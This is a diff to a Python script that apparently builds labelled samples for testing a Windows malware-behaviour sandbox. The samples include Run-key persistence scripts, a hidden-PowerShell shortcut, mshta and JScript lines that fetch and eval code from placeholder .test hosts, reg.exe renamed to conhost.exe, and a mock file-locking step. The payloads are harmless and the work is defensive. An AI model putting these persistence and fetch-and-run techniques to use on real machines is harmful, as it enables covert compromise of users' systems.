@@ -33,7 +33,8 @@ def scripts(key):
     vbscript = f'Set shell = CreateObject("WScript.Shell")\r\nshell.RegWrite "{target}", "hostname"\r\n'
     jscript = f'new ActiveXObject("WScript.Shell").RegWrite({target!r}, "hostname");'
     entry = f'Windows Registry Editor Version 5.00\r\n\r\n[HKEY_CURRENT_USER\\{key}]\r\n"Grüße"="hostname"\r\n'
-    application = f'<hta:application/><script language="VBScript">\nSub Window_OnLoad\n{vbscript}self.close\nEnd Sub\n</script>'
+    application = ('<hta:application/><script language="VBScript">\n'
+                   f"Sub Window_OnLoad\n{vbscript}self.close\nEnd Sub\n</script>")
     return {"vbs": vbscript.encode("utf-16"), "js": jscript.encode("utf-8-sig"), "reg": entry.encode("utf-16"),
             "hta": application.encode("cp1252")}
 
@@ -47,9 +48,11 @@ def build(out):
                   "long-wait", gaps=["unsupported"], run={"exit_code": 1000, "mutexes": ["busy-sample"]},
                   urls=["https://busy.test/hello", r"HKCU\Software\Northfield\Greeting"],
                   says=["waited 20 minutes", "answer 1", "tells 0", '"decoded":"echo hi"', '"action":"thread"',
-                        '"action":"read","data":"hello"', r"C:\Users\alex\Downloads\second.txt", "NtWriteVirtualMemory"])
+                        '"action":"read","data":"hello"', r"C:\Users\alex\Downloads\second.txt",
+                        "NtWriteVirtualMemory"])
     library = out.source("library.c")
-    out.clean("plain.dll", compiled(library, "-shared"), run={"mutexes": ["library-loaded", "first-called", "second-called"]})
+    out.clean("plain.dll", compiled(library, "-shared"),
+              run={"mutexes": ["library-loaded", "first-called", "second-called"]})
     out.found("persistent.dll", compiled(library, "-shared", "-DPERSIST", bits=32), "windows-autostart",
               options=["--entry", "Second"], run={"mutexes": ["library-loaded", "second-called"]})
     out.clean("plain.msi", installer(OWN), says=[r"C:\Program Files (x86)\Notes\note.txt"])
@@ -58,7 +61,8 @@ def build(out):
     for extension, script in scripts(OWN).items():
         out.clean(f"plain.{extension}", script, run=UNDER_WINE, urls=[f"HKCU\\{OWN}\\Grüße"])
     for extension, script in scripts(RUN).items():
-        out.found(f"persistent.{extension}", script, "windows-autostart", gaps=[], says=["went through the Run value Grüße"])
+        out.found(f"persistent.{extension}", script, "windows-autostart", gaps=[],
+                  says=["went through the Run value Grüße"])
     out.clean("a & b (1).cmd", "@echo off\r\necho hello\r\n".encode("utf-8-sig"), run={"stdout": "hello\r\n"})
     out.found("task.bat", "schtasks /create /sc daily /tn Greeter /tr hostname\n", "windows-task-scheduled",
               says=['"command":"hostname","name":"Greeter"'])
@@ -66,7 +70,8 @@ def build(out):
               'WScript.Sleep(60000); http.open("GET", "http://script.test/a", false); http.send();'
               r'WScript.Echo(http.status + shell.ExpandEnvironmentStrings(" %SystemDrive%") + "\\a");',
               run={"stdout": "200 C:\\a\r\n"}, says=["skipped a wait of"])
-    out.clean("plain.lnk", shortcut(r"C:\Windows\System32\hostname.exe", ""), says=[r'"image":"C:\Windows\System32\hostname.exe"'])
+    out.clean("plain.lnk", shortcut(r"C:\Windows\System32\hostname.exe", ""),
+              says=[r'"image":"C:\Windows\System32\hostname.exe"'])
     out.found("hidden.lnk", shortcut(r"C:\Windows\System32\cmd.exe", "/c powershell -w hidden echo hi", False),
               "windows-powershell-hidden")
 
@@ -79,3 +84,14 @@ def build(out):
     managed = b'class A { static void Main() { System.Console.WriteLine("hello"); } }'
     out.gap("managed.exe", tool(["mcs", "in.cs", "-out:out.exe"], {"in.cs": managed}), "unsupported", "Mono",
             run={"runtime": "Mono", "stdout": "hello\n"})
+    out.gap("swallowing.vbs", 'On Error Resume Next\nCreateObject("Excel.Application").Quit\n', "unsupported",
+            "Excel.Application")
+    out.gap("silenced.bat", "mshta http://page.test/a.hta > nul\n", "unsupported", "mshta")
+    out.gap("broken.reg", "REGEDIT5\n", "did_not_start", "reg")
+    out.gap("evaluating.js",
+            'var http = new ActiveXObject("MSXML2.XMLHTTP"); http.open("GET", "http://next.test/a.js", false);'
+            "http.send(); eval(http.responseText);", "payload_unavailable", "http://next.test/a.js")
+    out.found("posing.bat",
+              f'copy C:\\Windows\\System32\\reg.exe C:\\Windows\\conhost.exe\nC:\\Windows\\conhost.exe add HKCU\\{RUN}'
+              " /v x\\software\\wcfg /d hostname\n", "windows-autostart")
+    out.found("locking.bat", "echo a > a.txt\nren a.txt a.txt.locked\n", "files-locked")
